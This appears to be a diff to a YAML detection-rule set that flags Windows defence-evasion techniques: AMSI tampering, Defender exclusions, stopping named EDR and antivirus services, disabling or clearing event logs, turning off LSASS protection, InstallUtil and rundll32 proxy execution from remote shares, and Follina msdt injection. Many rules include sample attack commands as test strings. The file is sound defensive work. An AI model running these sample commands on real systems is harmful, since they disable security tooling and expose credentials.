@@ -9,6 +9,10 @@ rules:
       any:
         - uses: amsiinitfailed|amsiutils|amsicontext|amsisession
         - all:
+            - command: where-object
+              with: '*initfailed*|*iutils*|*icontext*'
+            - method: setvalue|getvalue
+        - all:
             - uses: amsiscanbuffer|amsiopensession
             - uses: virtualprotect|getprocaddress|writeprocessmemory
         - command: remove-item|del|erase|rd|rmdir|reg
@@ -40,7 +44,7 @@ rules:
               -enablecontrolledfolderaccess disabled, '*threatdefaultaction allow', '*threatdefaultaction 6']
         - registry: [disableantispyware, disableantivirus, disablerealtimemonitoring, disablebehaviormonitoring, disableonaccessprotection,
             disableioavprotection, disablescriptscanning, disablescanonrealtimeenable]
-          with: 1|0x1
+          with: '1'
         - registry: tamperprotection
           with: '0'
         - command: mpcmdrun
@@ -64,7 +68,7 @@ rules:
             - [-exclusionpath, -exclusionprocess, -exclusionextension, -exclusionipaddress, -attacksurfacereductiononlyexclusions]
         - registry: windows defender\exclusions
         - command: wmic
-          with: msft_mppreference
+          with: [msft_mppreference, exclusion*]
     must_match: Add-MpPreference -ExclusionPath D:\Builds
     must_not_match: Remove-MpPreference -ExclusionPath D:\Builds
 
@@ -75,10 +79,13 @@ rules:
     attack: [T1562.001]
     replaces: [defender-exclusion]
     match:
-      command: add-mppreference|set-mppreference
-      with:
-        - [-exclusionextension *exe, -exclusionextension *dll, -exclusionextension *ps1, -exclusionprocess *powershell*,
-          '$env:temp', '$env:appdata', '$env:userprofile', '$env:localappdata', users\public, windows\temp, appdata]
+      any:
+        - command: add-mppreference|set-mppreference
+          with:
+            - [-exclusionextension *exe, -exclusionextension *dll, -exclusionextension *ps1, -exclusionprocess *powershell*,
+              '$env:temp', '$env:appdata', '$env:userprofile', '$env:localappdata', users\public, windows\temp, appdata]
+        - command: add-mppreference|set-mppreference
+          with: [-exclusionpath, 'c:\<end>|c:\users<end>|c:\windows<end>|c:\programdata<end>']
     must_match: Add-MpPreference -ExclusionPath $env:TEMP
     must_not_match: Add-MpPreference -ExclusionPath D:\Builds
 
@@ -92,23 +99,34 @@ rules:
       any:
         - command: stop-service|stop-process|taskkill
           with:
-            - [windefend, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64, csfalcon*, sentinelagent*, cbdefense,
-              carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*, avp, cylance*, sepmasterservice, mbamservice*,
-              securityhealthservice, wscsvc]
+            - [windefend, windows defender, microsoft defender, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64,
+              csfalcon*, sentinelagent*, cbdefense, carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*, avp,
+              cylance*, sepmasterservice, mbamservice*, securityhealthservice, wscsvc]
         - command: net|net1|sc
           with:
             - stop|delete|disabled
-            - [windefend, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64, csfalcon*, sentinelagent*, cbdefense,
-              carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*, avp, cylance*, sepmasterservice, mbamservice*,
-              securityhealthservice, wscsvc]
+            - [windefend, windows defender, microsoft defender, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64,
+              csfalcon*, sentinelagent*, cbdefense, carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*, avp,
+              cylance*, sepmasterservice, mbamservice*, securityhealthservice, wscsvc]
         - command: set-service
           with:
             - disabled
-            - [windefend, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64, csfalcon*, sentinelagent*, cbdefense,
-              carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*, avp, cylance*, sepmasterservice, mbamservice*,
-              securityhealthservice, wscsvc]
+            - [windefend, windows defender, microsoft defender, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64,
+              csfalcon*, sentinelagent*, cbdefense, carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*, avp,
+              cylance*, sepmasterservice, mbamservice*, securityhealthservice, wscsvc]
         - command: fltmc
           with: unload
+        - all:
+            - command: stop-service|stop-process|set-service
+              from: get-service|get-process
+            - command: get-service|get-process
+              with:
+                - [windefend, windows defender, microsoft defender, msmpeng*, wdnissvc, sense, mssense*, sysmon, sysmon64,
+                  csfalcon*, sentinelagent*, cbdefense, carbonblack, mcshield, mcafee*, savservice, sophos*, ekrn*,
+                  avp, cylance*, sepmasterservice, mbamservice*, securityhealthservice, wscsvc]
+          within: 0
+        - registry: [services\windefend, services\wdfilter, services\wdnissvc, services\sense, services\sysmon*]
+          with: [start, '4']
         - command: sysmon|sysmon64
           with: -u
         - command: schtasks
@@ -141,7 +159,7 @@ rules:
     match:
       any:
         - command: auditpol
-          with: /clear|/remove|disable
+          with: /clear|/remove|/success disable
         - command: wevtutil
           with: [sl|set-log, '/e:false|/enabled:false']
         - command: stop-service|set-service|sc|net
@@ -153,6 +171,8 @@ rules:
         - registry: [enablescriptblocklogging, enablemodulelogging, enabletranscripting, etwenabled, complus_etwenabled]
           with: '0'
         - registry: control\minint
+        - command: set|setx
+          with: complus_etwenabled 0
         - registry: winevt\channels|wmi\autologger\eventlog*
           with: [enabled|start, '0']
         - command: appcmd
@@ -190,6 +210,8 @@ rules:
         - method: clearlog|cleareventlog
         - command: wmic
           with: cleareventlog
+        - method: clear
+          from: get-eventlog
         - command: remove-item|del|erase|rd|rmdir
           with: winevt\logs
     must_match: wevtutil cl Application
@@ -290,11 +312,11 @@ rules:
             localaccounttokenfilterpolicy, disablerestrictedadmin, allowencryptionoracle, savezoneinformation, disabletaskmgr,
             disableregistrytools, disablecmd, hidescahealth, notification_suppress, disableenhancednotifications,
             alwaysinstallelevated]
-        - registry: [runasppl, enablesmartscreen, smartscreenenabled, enablevirtualizationbasedsecurity, lsacfgflags,
-            hypervisorenforcedcodeintegrity, vulnerabledriverblocklistenable]
+        - registry: [enablesmartscreen, smartscreenenabled, enablevirtualizationbasedsecurity, lsacfgflags, hypervisorenforcedcodeintegrity,
+            vulnerabledriverblocklistenable]
           with: 0|off
-    must_match: reg add HKLM\System\CurrentControlSet\Control\Lsa /v RunAsPPL /d 0
-    must_not_match: reg add HKLM\System\CurrentControlSet\Control\Lsa /v RunAsPPL /d 1
+    must_match: reg add HKLM\Software\Policies\Microsoft\Windows\System /v EnableSmartScreen /d 0
+    must_not_match: reg add HKLM\Software\Policies\Microsoft\Windows\System /v EnableSmartScreen /d 1
 
   - id: bypass-execution-policy
     name: Lifts PowerShell's execution policy
@@ -406,7 +428,7 @@ rules:
     replaces: [mshta-local]
     match:
       command: mshta
-      with: http://*|https://*|ftp://*|javascript:*|vbscript:*|about:*
+      with: http://*|https://*|ftp://*|\\*|javascript:*|vbscript:*|about:*
     must_match: mshta https://files.example/a.hta
     must_not_match: mshta C:\Tools\a.hta
 
@@ -862,3 +884,48 @@ rules:
           with: imagepath
     must_match: sc.exe config Example binPath= C:\b.exe
     must_not_match: sc.exe config Example start= auto
+
+  - id: unprotect-lsass
+    name: Turns off the protection of LSASS
+    description: Its passwords and hashes can then be read after the next boot.
+    severity: high
+    attack: [T1562.001, T1003.001]
+    match:
+      registry: runasppl
+      with: '0'
+    must_match: reg add HKLM\System\CurrentControlSet\Control\Lsa /v RunAsPPL /d 0
+    must_not_match: reg add HKLM\System\CurrentControlSet\Control\Lsa /v RunAsPPL /d 1
+
+  - id: dotnet-utility-silent
+    name: Runs an assembly through InstallUtil with its logging off
+    description: With these switches the tool is used only to run the assembly's code.
+    severity: high
+    attack: [T1218.004]
+    replaces: [dotnet-utility-proxy]
+    match:
+      command: installutil
+      with: [/logtoconsole false, /u]
+    must_match: InstallUtil /LogToConsole=false /U a.dll
+    must_not_match: InstallUtil /U a.dll
+
+  - id: load-dll-from-share
+    name: Loads a DLL straight from a web folder or an address
+    description: The code is never on the host's disk.
+    severity: high
+    attack: [T1218.011, T1105]
+    match:
+      command: rundll32|regsvr32
+      with: \\*@*|davwwwroot|\\1*.*.*.*\*|\\2*.*.*.*\*
+      without: davsetcookie
+    must_match: rundll32 \\files.example@80\a.dll,Start
+    must_not_match: rundll32 C:\Tools\a.dll,Start
+
+  - id: diagnostic-tool-injection
+    name: Passes a command to the Windows diagnostic tool
+    description: This is how the Follina flaw runs code from a document.
+    severity: critical
+    attack: [T1203]
+    match:
+      uses: it_browseforfile*|it_rebrowseforfile*
+    must_match: msdt /id PCWDiagnostic /param IT_BrowseForFile=a
+    must_not_match: msdt /id PCWDiagnostic
